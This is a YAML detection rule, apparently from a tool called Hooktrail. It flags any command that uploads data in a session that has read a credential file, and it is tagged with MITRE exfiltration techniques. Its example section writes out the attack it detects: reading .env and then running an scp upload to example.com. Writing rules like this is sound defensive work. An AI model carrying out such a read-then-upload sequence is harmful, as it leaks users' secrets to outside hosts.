title: Upload after a tool read a credential file
id: f40e3b16-a5e1-5590-a4a4-78fde6e5e332
name: upload-after-tool
status: stable
description: >-
  The command sends data to another machine, in a session that has read a credential file.
author: Hooktrail
tags:
  - attack.exfiltration
  - attack.t1048
  - attack.t1552.001
level: critical
kind: credential-upload
sign: upload
fires: each-time
correlation:
  type: temporal_ordered
  rules: [credential-file-opened, sends-data]
  group-by: [Session]
  timespan: 30d
examples:
  match:
    - [{read: .env}, 'scp x me@example.com:']
  no-match:
    - [{read: .env, session: other}, 'scp x me@example.com:']
